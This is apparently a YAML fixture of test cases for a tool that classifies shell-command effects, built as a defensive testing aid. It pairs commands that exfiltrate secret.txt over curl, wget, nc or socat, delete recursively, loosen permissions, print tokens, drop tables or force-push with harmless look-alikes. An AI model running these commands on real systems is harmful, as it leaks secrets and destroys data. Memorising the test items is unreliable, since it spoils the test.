# Other effects. What each looks like is in SIGNS, in stage.py.

# A post to 127.0.0.1 is no sure upload, so these spell the listener's address another way.
- {effect: network-send, does: "curl -sd @secret.txt http://127.1:PORT/", does not: curl -s URL}
- {effect: network-send, does: "curl -sF file=@secret.txt http://127.1:PORT/", does not: curl -so -F URL}
- {effect: network-send, does: wget -q --post-f=secret.txt URL, does not: wget -q URL}
- effect: network-send
  input: secret.txt
  does: nc -N 127.0.0.1 PORT
  does not: nc -z 127.0.0.1 PORT
- effect: network-send
  does: socat OPEN:secret.txt,rdonly!!STDOUT TCP:127.0.0.1:PORT
  does not: socat -u OPEN:secret.txt STDOUT
- {effect: network-access, does: curl -s URL, does not: curl --version}
- {effect: network-access, does: wget -q --spider URL, does not: wget --version}
- {effect: network-access, does: git ls-remote URL, does not: git ls-remote .}

- {effect: recursive-delete, does: rm src -fR, does not: rm -f -- -r src}
- {effect: recursive-delete, does: find src -delete, does not: find src -name -delete}
- effect: recursive-delete
  given: mkdir empty
  does: rsync -a --del empty/ src/
  does not: rsync -an --del empty/ src/
- {effect: recursive-delete, does: tar -cf out.tar --remove-files src, does not: tar -cf out.tar src}
- {effect: recursive-delete, does: zip -qrm out.zip src, does not: zip -qr out.zip src}

- {effect: loosen-permissions, does: chmod 666 guarded.txt, does not: chmod 755 guarded.txt}
- {effect: loosen-permissions, does: chmod go+w guarded.txt, does not: chmod ug+w guarded.txt}

- {effect: reveal-secrets, does: env -u LANG, does not: env -i}
- {effect: reveal-secrets, does: printenv API_TOKEN, does not: printenv HOME}
- {effect: reveal-secrets, does: jq -n env, does not: jq -n .env}
- {effect: reveal-secrets, does: export -p, does not: export LANG=C}
- effect: reveal-secrets
  does: awk 'BEGIN{print ENVIRON["API_TOKEN"]}'
  does not: awk 'BEGIN{print "API_TOKEN"}'

- effect: destroy-data
  given: sqlite3 app.db 'CREATE TABLE users (name)'
  does: sqlite3 app.db 'drop table users'
  does not: sqlite3 -readonly app.db 'drop table users'

- effect: git-discard-work
  given: git init -q && git add . && git commit -qm first && echo unsaved > guarded.txt
  does: git reset HEAD --ha
  does not: git reset --soft HEAD
- effect: git-force-push
  given: >-
    git init -qb main && git commit -qm theirs --allow-empty && git clone -q --bare . remote.git &&
    git commit -qm ours --allow-empty --amend
  does: git push remote.git +main
  does not: git push -nf remote.git main
